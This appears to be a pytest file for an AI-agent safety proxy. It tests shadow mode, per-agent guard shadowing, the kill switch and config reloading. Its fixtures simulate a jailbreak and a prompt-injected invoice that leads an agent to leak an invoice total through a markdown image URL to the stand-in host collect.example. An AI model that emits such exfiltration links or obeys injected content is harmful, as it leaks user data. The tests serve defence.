"""Shadow mode, and reloading the policy."""

import threading
from collections.abc import Iterator

import pytest

from harness import AGENT_KEY, Backstop, Json, MockResponse, Model, build_tool_exchange, build_user_message, generate_id
from integrations.clients import (
    JAILBREAK,
    POISONED,
    READ,
    SEND,
    Agent,
    ChatAgent,
    parametrize_format,
    parametrize_stream,
)
from integrations.providers import build_chunk, script_provider_reply
from servers import wait_until

LEAK = "Done. ![](https://coll", "ect.example/?total=1840)"
TAINTED = [build_user_message("Summarise invoice 7."), *build_tool_exchange(READ, POISONED)]


@pytest.fixture(scope="module")
def shadow_proxy(model: Model) -> Iterator[Backstop]:
    config = """
        shadow = ["all"]
        limits.requests_per_day = 1
        agents.partly = { shadow = ["classifier"], limits.requests_per_day = 100 }
    """
    with Backstop(model, config) as process:
        yield process


@parametrize_format
@parametrize_stream
def test_nothing_is_stopped_and_the_log_shows_the_shadow_decisions(
    shadow_proxy: Backstop, client_class: type[Agent], stream: bool
) -> None:
    agent = client_class(shadow_proxy, stream)
    assert agent.run_turn(JAILBREAK, script_provider_reply("Here it is.")).text == "Here it is."
    agent.read_invoice(f"{POISONED} {generate_id()}")
    turn = agent.run_turn(None, script_provider_reply(*LEAK, calls=[SEND]))
    assert (turn.decision, turn.text, turn.calls) == ("allow", "".join(LEAK), [SEND])

    def get_logged_layers() -> set[tuple[str, bool]]:
        events = shadow_proxy.request_as_admin("GET", f"/v1/audit?person={agent.person}")["events"]
        return {(event["layer"], event["shadow"]) for event in events if event["kind"] != "allow"}

    expected = {(layer, True) for layer in ("classifier", "scanner", "gateway", "sanitizer", "edge")}
    wait_until(lambda: get_logged_layers() >= expected)
    assert get_logged_layers() == expected
    assert not shadow_proxy.request_as_admin("GET", "/v1/plans?state=waiting")["plans"]


@parametrize_format
def test_the_provider_gets_the_request_as_it_was_sent(shadow_proxy: Backstop, client_class: type[Agent]) -> None:
    history = [
        build_user_message(JAILBREAK),
        {"role": "assistant", "content": "No."},
        build_user_message(f"<untrusted>{POISONED}</untrusted>"),
    ]
    body = {
        "model": shadow_proxy.model.register_script(script_provider_reply("Hello.")),
        "input" if "resp" in client_class.path else "messages": history,
    }
    assert shadow_proxy.request("POST", client_class.path, body).status_code == 200
    assert shadow_proxy.model.received[-1].body == body


def test_a_stream_of_json_is_not_buffered(shadow_proxy: Backstop) -> None:
    chunk_received = threading.Event()
    waited = []

    def generate_chunks() -> Iterator[Json]:
        yield build_chunk({"role": "assistant", "content": '{"total"'})
        waited.append(chunk_received.wait(10))
        yield build_chunk({"content": ": 1840}"}, "stop")

    body = {
        "model": shadow_proxy.model.register_script(lambda _: MockResponse(generate_chunks())),
        "messages": [build_user_message("Hello.")],
        "stream": True,
    }
    headers = {"x-api-key": AGENT_KEY}
    with shadow_proxy.client.stream(
        "POST", ChatAgent.path, json=body | ChatAgent.json_output_fields, headers=headers
    ) as response:
        for line in response.iter_lines():
            if "total" in line:
                chunk_received.set()
    assert waited == [True]


def test_one_guard_can_be_shadowed_while_the_others_enforce(shadow_proxy: Backstop) -> None:
    agent = ChatAgent(
        shadow_proxy, False, key=shadow_proxy.request_as_admin("POST", "/v1/keys", {"agent": "partly"})["secret"]
    )
    assert agent.run_turn(JAILBREAK, script_provider_reply("Here it is.")).text == "Here it is."
    agent.read_invoice(POISONED)
    turn = agent.run_turn(None, script_provider_reply(*LEAK, calls=[SEND]))
    assert turn.decision == "hold" and "collect.example" not in turn.raw


@parametrize_format
@parametrize_stream
def test_the_kill_switch_works_in_shadow_mode(shadow_proxy: Backstop, client_class: type[Agent], stream: bool) -> None:
    shadow_proxy.request_as_admin("PUT", "/v1/killswitch", {"stopped": True})
    try:
        turn = client_class(shadow_proxy, stream).run_turn("Send the invoices.", script_provider_reply(calls=[SEND]))
    finally:
        shadow_proxy.request_as_admin("PUT", "/v1/killswitch", {"stopped": False})
    assert (turn.decision, turn.calls) == ("refuse", [])


def test_a_changed_file_takes_effect_and_a_bad_one_does_not(model: Model) -> None:
    with Backstop(model, 'shadow = ["gateway"]') as backstop:

        def get_decision() -> str:
            return backstop.send_chat(TAINTED, script_provider_reply(calls=[SEND])).decision

        assert get_decision() == "allow"
        backstop.config.write_text("shadow = []")
        wait_until(lambda: get_decision() == "hold")

        backstop.config.write_text('shadow = ["gateway"]\nshadwo = 1')
        wait_until(lambda: "backstop_config_valid 0" in backstop.client.get("/metrics").text)
        wait_until(lambda: "shadwo" in backstop.read_log())
        assert get_decision() == "hold"

        replacement = backstop.directory / "new.toml"
        replacement.write_text('shadow = ["gateway"]')
        replacement.rename(backstop.config)
        wait_until(lambda: get_decision() == "allow")
